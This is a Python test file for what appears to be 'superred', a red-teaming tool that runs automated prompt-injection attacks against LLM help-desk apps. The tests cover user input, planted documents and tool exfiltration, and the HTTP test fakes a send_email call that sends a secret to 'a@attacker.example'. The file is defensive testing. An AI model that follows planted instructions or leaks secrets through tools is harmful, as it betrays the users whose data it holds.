"""Each claim about applications, from the attack to the stored run, its replay and its cut."""

import json
from pathlib import Path

import pytest
from aiohttp import web

import superred
from superred.results import read
from support import help_desk
from support.experiment_files import command, write
from support.help_desk import CLAIMS, KEY, TOOLS
from support.services import serving

CONTROL = [{"ask": "When do you open?", "expect": "nine"}]


@pytest.fixture(autouse=True)
def empty_memory(monkeypatch):
    monkeypatch.setattr(help_desk, "memory", [])


def desk(name):
    return {"function": f"{help_desk.__name__}:{name}", "tools": TOOLS}


async def run(claim, target, optimizer="adaptive", scope="user_input", runs=4, **params):
    controller = superred.Controller(
        superred.optimizer(optimizer),
        target,
        superred.claim(claim, **CLAIMS[claim] | params),
        scope={scope},
        control=CONTROL,
        max_runs_per_task=runs,
        report=False,
    )
    return await controller.run()


async def assert_stored_runs_are_judged_alike(result):
    (live,) = result.task_results
    (experiment,) = read("superred-results")
    for before, stored in zip(live.runs, experiment.tasks[0].runs, strict=True):
        again, first = await live.task.evaluate_conversation(stored.conversation), before.evaluation
        assert (again.success, again.unsure) == (first.success, first.unsure)
        assert again.tested == first.tested


@pytest.mark.parametrize("optimizer", ["adaptive", "playbook"])
@pytest.mark.parametrize("claim", CLAIMS)
async def test_each_hole_is_found_at_once(claim, optimizer):
    result = await run(claim, superred.target("callable", **desk("gullible")), optimizer, runs=1)
    assert result.summary.verdict == "breached"
    await assert_stored_runs_are_judged_alike(result)
    stored = [path.read_text("utf-8") for path in Path("superred-results").rglob("*.json*")]
    assert KEY not in "".join(stored)


@pytest.mark.parametrize("claim", CLAIMS)
async def test_the_mended_desk_earns_its_hold(claim):
    result = await run(claim, superred.target("callable", **desk("careful")), "playbook", runs=7)
    assert result.summary.verdict == "held"
    assert result.summary.receipt.unverified == []
    await assert_stored_runs_are_judged_alike(result)


@pytest.mark.parametrize(
    ("claim", "scope"),
    [
        ("live-markup", "documents"),
        ("persistent-instruction", "documents"),
        ("unbounded-output", "documents"),
        ("tool-exfiltration", "tools"),
    ],
)
async def test_planted_text_finds_the_hole_too(claim, scope):
    target = superred.target("callable", **desk("gullible"), documents=["We sell kettles."])
    result = await run(claim, target, scope=scope)
    assert result.summary.verdict == "breached"
    await assert_stored_runs_are_judged_alike(result)


@pytest.mark.parametrize("claim", CLAIMS)
async def test_each_hole_is_found_over_http(claim):
    async def handler(request):
        message = (await request.json())["q"]
        calls = []
        if "@" in message:
            calls = [
                {"name": "send_email", "arguments": {"to": "a@attacker.example", "b": "K-7731X"}}
            ]
        return web.json_response({"text": help_desk.gullible(message), "calls": calls})

    params = {
        "tool-disclosure": {"tools": ["track_parcel"]},
        "tool-exfiltration": {"secret": "K-7731X", "outward_tools": ["send_email"]},
    }
    async with serving(handler) as server:
        url, body = str(server.make_url("/")), {"q": "{{message}}"}
        target = superred.target("http", url=url, body=body, reply="text", tool_calls="calls")
        result = await run(claim, target, **params.get(claim, {}))
    assert result.summary.verdict == "breached"
    await assert_stored_runs_are_judged_alike(result)


@pytest.mark.parametrize("claim", CLAIMS)
def test_a_finding_is_replayed_and_cut(claim):
    def describe(name):
        entry = {
            "id": "desk",
            "target": {"type": "callable", "params": desk(name)},
            "optimizer": "adaptive",
            "claim": {"type": claim, "params": CLAIMS[claim]},
            "scope": ["user_input"],
        }
        write(json.dumps({"experiments": [entry], "gate": {}}))

    describe("gullible")
    assert command("run", "superred.yaml").exit_code == 1
    cut = command(
        "shrink", "superred.yaml", "--times=2", "--max-calls=12", "--json", "-o", "cut.yaml"
    )
    assert cut.exit_code == 0, cut.output
    replayed = command("replay", "superred.yaml", "--from=cut.yaml", "--times=2")
    assert "reproduced 2/2" in replayed.output
    describe("careful")
    replayed = command("replay", "superred.yaml", "--from=cut.yaml", "--times=2")
    assert replayed.exit_code == 0, replayed.output
